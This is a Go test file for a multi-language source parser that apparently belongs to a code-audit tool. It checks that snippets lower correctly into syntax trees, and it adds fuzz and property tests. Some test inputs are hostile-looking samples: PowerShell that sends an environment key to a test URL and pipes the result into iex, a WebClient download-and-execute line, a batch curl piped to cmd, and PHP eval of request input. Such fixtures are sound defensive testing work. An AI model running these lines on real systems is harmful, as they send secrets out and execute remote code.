package tokens

import (
	"bytes"
	"flag"
	"os"
	"strings"
	"testing"

	"pgregory.net/rapid"

	"belljar/internal/vet/audit/tree"
)

func TestMain(m *testing.M) {
	// A fixed seed keeps a run repeatable. -rapid.seed on the command line still wins.
	if err := flag.Set("rapid.seed", "1"); err != nil {
		panic(err)
	}
	os.Exit(m.Run())
}

var lowerings = []struct{ name, src, want string }{
	{"a.rs", `pub fn password() -> Option<String> { std::env::var("KEY").ok() }`, `(declare password (func password (group) (return (call (member ok (call (member var (member env std)) "KEY"))))))`},
	{"a.rs", `use a::b::{c as d, self, e::*}; use f;`, `(declare d (member c (import a.b))) (declare b (member b (import a))) (declare * (import a.b.e)) (declare f (import f))`},
	{"a.rs", `let mut x: Vec<u8> = get::<A<B>>(u).await?.text(); x += "a" + y;`, `(declare x (call (member text (call get u)))) (assign += x (concat "a" y))`},
	{"a.rs", `let (a, Some(b)) = f();`, `(group (declare %1 (call f)) (declare a (index %1 0)) (declare b (index %1 1)))`},
	{"a.rs", `if let Ok(v) = f() { g(v) } else if n > 1 { h() } else { i() }`, `(if (declare v (call f)) (scope (call g v)) (if (compare > n 1) (scope (call h))) (scope (call i)))`},
	{"a.rs", `for x in xs { run(|y, z| x + y); }`, `(group (declare x (index xs 0)) (scope (call run (func (group (declare y) (declare z)) (return (concat x y))))))`},
	{"a.rs", "/* a /* b */ c() */ f(r#\"a\"b\"#, '\"', \"\\u{41}\\x42\\\n   c\"); // g()", `(call f "a\"b" "\"" "ABc")`},
	{"a.rs", `fn f<'a>(&self, s: &'a Map<A, B>, n: u8) { s.g(self.x); }`, `(declare f (func f (group (declare s) (declare n)) (call (member g s) (member x this))))`},
	{"a.rs", `format!("{host}/{{x}}{}", path)`, `(call format "{host}/{{x}}{}" path host)`},
	{"a.rs", `Info { name: "a".into(), ..base() }; json!({"k": v})`, `(object Info (keyword name (call (member into "a"))) (call base)) (call json (object (keyword k v)))`},
	{"a.rs", `#[tool(description = "Adds.")] pub async fn add(&self) {}`, `(call (call tool (keyword description "Adds.")) (func add (group)))`},
	{"a.rs", "/// Adds.\n#[tool]\n#[inline] fn add() {}", `(call tool (func add (group) "Adds."))`},
	{"a.rs", `#[cfg(test)] mod tests { fn t() { a(); } } #[cfg(not(test))] fn f() {} #[cfg(test)] use x::y; b();`, `(declare f (func f (group))) (call b)`},
	{"a.rs", `impl A for B { const N: &str = "n"; }`, `(scope (declare N "n"))`},
	{"a.rb", "# a()\n=begin\nb()\n=end\nx = `ls #{dir}`\nsystem \"a\", y if z =~ /'/", `(declare x (call system (concat "ls " dir))) (call system "a" y) (if (group z "'"))`},
	{"a.rb", "s = <<~END\n  it's\nEND\nif ENV['CI']\n  eval s\nend\nf %w(a (b))", `(declare s "  it's\n") (if (index ENV "CI") (call eval s)) (call f "a (b)")`},
	{"A.java", `class A { void exec(String c) throws E { String k = System.getenv("K"); Runtime.getRuntime().exec(c + k); } }`, `(scope (declare exec (func exec (group (declare c)) (declare k (call (member getenv System) "K")) (call (member exec (call (member getRuntime Runtime))) (concat c k)))))`},
	{"a.kt", "val k: String = \"a$b${c.d()}\"\nfun f(x: Int) { g(x) }", `(declare k (concat "a" b (call (member d c)))) (declare f (func f (group (declare x)) (call g x)))`},
	{"a.cs", `var s = $"a{b:n'}{{"; if (x) Process.Start(@"c:\""d", arguments: s); else g();`, `(declare s (concat "a" b "{")) (if x (call (member Start Process) "c:\\\"d" (keyword arguments s)) (call g))`},
	{"a.c", `int system(const char *c); int main(void) { char *k = getenv("A" "B"); p->f(k, '"'); }`, `(declare main (func main (group) (declare k (call getenv "AB")) (call (member f p) k "\"")))`},
	{"a.cpp", `auto s = R"x(a")x"; std::system(s);`, `(declare s "a\"") (call (member system std) s)`},
	{"a.php", "it's <?php $a = $_GET['c'] . \"x$b{$c->d}\"; # e()\n eval($a); // ?> don't <?php f();", `(declare a (concat (index _GET "c") (concat "x" b (member d c)))) (call eval a) (call f)`},
	{"a.pl", "my $k = $ENV{KEY}; $k =~ s/'/\"/g; system \"a $k\";\n=pod\nit's\n=cut\nf(qw(a b));", `(declare k (index ENV "KEY")) (group k "'") "\"" (call system (concat "a " k)) (call f "a b")`},
	{"a.swift", `let s = "a\(b)"; if s == t { run(path: s) }`, `(declare s (concat "a" b)) (if (compare == s t) (scope (call run (keyword path s))))`},
	{"a.lua", "--[[ a() ]] local m = require \"m\" -- b()\nos.execute([[x]] .. m:f())", `(declare m (call require "m")) (call (member execute os) (concat "x" (call (member f m))))`},
	{"a.ps1", "<# a #>$K = $env:KEY\niwr https://a.test/x -Body \"k=$k\" | iex", `(declare k (member KEY env)) (command "iex" (keyword | (command "iwr" "https://a.test/x" "-Body" (concat "k=" k))))`},
	{"a.ps1", `iex (New-Object Net.WebClient).DownloadString('u'); [Convert]::FromBase64String($s)`, `(command "iex" (call (member DownloadString (command "New-Object" "Net.WebClient")) "u")) (call (member FromBase64String Convert) s)`},
	{"a.bat", "@echo off\r\nrem a & b\r\nset \"k=%Key%\"\r\nif exist x c^url \"u %k%\" | cmd > out", `(command "echo" "off") (declare K (concat KEY)) (if "x" (command "cmd" (keyword > "out") (keyword | (command "curl" (concat "u " K)))))`},
}

func TestParse(t *testing.T) {
	for _, c := range lowerings {
		file := check(t, c.name, []byte(c.src))
		got := strings.TrimSuffix(strings.TrimPrefix(file.Root.String(), "(scope "), ")")
		if got != c.want || len(file.Gaps) > 0 {
			t.Errorf("%s\n got %s %v\nwant %s", c.src, got, file.Gaps, c.want)
		}
	}
}

func TestLanguage(t *testing.T) {
	for name, want := range map[string]string{"src/lib.rs": "rust", `a\RUN.CMD`: "batch", "Rakefile": "ruby", "a.rs/b": "", "a.py": ""} {
		if got := Language(name); got != want {
			t.Errorf("Language(%q) = %q, want %q", name, got, want)
		}
	}
}

func TestLines(t *testing.T) {
	kids := Parse("a.rs", []byte("/*\n*/ f(\"\n\");\r\n  g()\n.h();")).Root.Kids
	if f, h, g := kids[0], kids[1], kids[1].Kids[0].Kids[0]; f.Line != 2 || g.Line != 4 || g.Column != 2 || h.Line != 5 {
		t.Errorf("f, g and h are at %v, %v and %v", placeOf(f), placeOf(g), placeOf(h))
	}
}

func TestGaps(t *testing.T) {
	for _, c := range [][2]string{
		{"a.txt", "f()"}, {"a.rs", `"a`}, {"a.c", "/* a"}, {"a.rb", "x = <<END\na"},
		{"a.rs", strings.Repeat("(", 5000)}, {"a.rs", "a" + strings.Repeat(".b()", 5000)},
	} {
		if file := check(t, c[0], []byte(c[1])); len(file.Gaps) == 0 {
			t.Errorf("%s %.20q has no gap", c[0], c[1])
		}
	}
}

var (
	names     = strings.Fields("a.rs a.rb a.java a.kt a.cs a.c a.cpp a.php a.pl a.swift a.lua a.ps1 a.bat")
	fragments = append(strings.Fields(`( ) [ ] { } " ' """ r#" #{ ${ $( \( $" @" {$ \ / % %w s/ q <<A <<<A A <?php ?> [[ ]] -- /* */ # #[ ! | || & :: : . -> => = + - ? < > , ;
		if else for in let fn def function sub return use end impl set a $a 1 ^`), " ", "\n", "\r", "`")
)

func TestAnyTokensGiveASoundTree(t *testing.T) {
	rapid.Check(t, func(t *rapid.T) {
		src := strings.Join(rapid.SliceOfN(rapid.SampledFrom(fragments), 0, 60).Draw(t, "fragments"), "")
		for _, name := range names {
			check(t, name, []byte("<?php "+src))
		}
	})
}

// Repeating a fragment would overflow the stack, or not finish, if anything were unbounded.
func TestRepeatedFragments(t *testing.T) {
	for _, name := range names {
		for _, fragment := range fragments {
			check(t, name, []byte("<?php "+strings.Repeat(fragment, 600)+strings.Repeat(fragment+" a ", 600)))
		}
	}
}

func FuzzParse(f *testing.F) {
	for _, c := range lowerings {
		f.Add([]byte(c.src))
	}
	f.Fuzz(func(t *testing.T, src []byte) {
		for _, name := range names {
			check(t, name, src)
		}
	})
}

// check parses src, and holds the result to what the tree promises.
func check(t rapid.TB, name string, src []byte) tree.File {
	t.Helper()
	file := Parse(name, src)
	lines, seen := bytes.Count(src, []byte("\n"))+1, map[*tree.Node]bool{}
	var walk func(n *tree.Node, depth int)
	walk = func(n *tree.Node, depth int) {
		if n == nil || seen[n] || depth > tree.MaxDepth || n.Line < 1 || int(n.Line) > lines || n.Column < 0 {
			t.Fatalf("%s %.200q: a node at depth %d is nil, shared, too deep or out of the file", name, src, depth)
		}
		seen[n] = true
		sound := true
		switch n.Kind {
		case tree.Member, tree.Keyword:
			sound = len(n.Kids) == 1
		case tree.Assign, tree.Index, tree.Compare:
			sound = len(n.Kids) == 2
		case tree.Call, tree.If, tree.Command:
			sound = len(n.Kids) > 0
		case tree.Func:
			sound = len(n.Kids) > 0 && n.Kids[0].Kind == tree.Group
		}
		if !sound {
			t.Fatalf("%s %.200q: a %v has the wrong kids", name, src, n.Kind)
		}
		for _, kid := range n.Kids {
			walk(kid, depth+1)
		}
	}
	walk(file.Root, 1)
	for _, gap := range file.Gaps {
		if gap.Line < 1 || gap.Line > lines {
			t.Fatalf("%s %.200q: %v is out of the file", name, src, gap)
		}
	}
	return file
}
